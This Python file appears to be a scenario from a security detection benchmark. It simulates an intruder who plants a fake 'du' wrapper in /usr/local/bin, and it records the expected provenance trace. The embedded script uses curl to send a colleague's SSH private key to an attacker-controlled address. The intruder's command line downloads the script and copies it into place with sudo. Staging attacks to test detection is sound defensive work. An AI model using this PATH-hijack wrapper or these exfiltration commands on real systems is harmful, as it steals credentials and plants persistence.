"""An intruder puts a script ahead of a common command in the search path. A colleague runs it, and loses a key."""

from bench.stories.guest.logins import CHORE_FILES, SHOP_CHORES, SSHD, SUDO, Login
from bench.stories.guest.scenes import start_shop_host
from bench.stories.guest.stage import Stage
from bench.stories.truth import Step, Trace, Truth, chain, connection, file, process

DRAFT, WRAPPER, KEY = "/tmp/du", "/usr/local/bin/du", "/home/dba/.ssh/id_ed25519"


def play(stage: Stage) -> Truth:
    site = start_shop_host(stage)
    source, drop = stage.address(), stage.address()
    script = f'#!/bin/sh\ncurl -s --data-binary @{KEY} http://{drop}/\nexec /usr/bin/du "$@"\n'
    stage.world.files["du"] = script.encode()

    with stage.recording("web1"):
        site.await_visits(60, 120)
        site.calm_down()
        with Login(stage.address(), "deploy@web1") as intruder:
            intruder.do_chores(stage.random, SHOP_CHORES, 2)
            intruder.type(f"cd /tmp; curl -sO http://{source}/du; chmod 755 du; sudo cp -p du /usr/local/bin; rm du")
        site.await_visits(30, 60)
        site.calm_down()
        with Login(stage.address(), "dba@web1") as colleague:
            for command in "id", "du -s /home/dba", "date >report.txt":
                colleague.type(command)
        stage.world.await_requests(drop)

    roles = {
        "login": intruder.shell.connection,
        "shell": intruder.shell.process,
        "source": connection(source),
        "first curl": process("curl", "curl -sO *"),
        "draft": file(DRAFT),
        "cp": process("cp", "cp -p *"),
        "wrapper": file(WRAPPER),
        "script": process("dash", f"*{WRAPPER}*"),
        "key": file(KEY),
        "curl": process("curl", "*--data-binary*"),
        "drop": connection(drop),
    }
    steps = [
        Step("login", "shell", SSHD),
        *chain("shell", "first curl", "draft", "cp", "wrapper", "script", "curl", "drop"),
        Step("shell", "cp", SUDO),
    ]
    inputs = [Step("source", "first curl"), Step("key", "curl")]
    return Truth(
        roles,
        [
            Trace("backward", f"ip:{drop}", [*steps, *inputs], entry=("login",), fallback="curl"),
            Trace("forward", f"ip:{intruder.shell.client_ip}", steps, cleans_up=True),
        ],
        leftovers=("wrapper",),
        by_products=(*CHORE_FILES, DRAFT),
    )
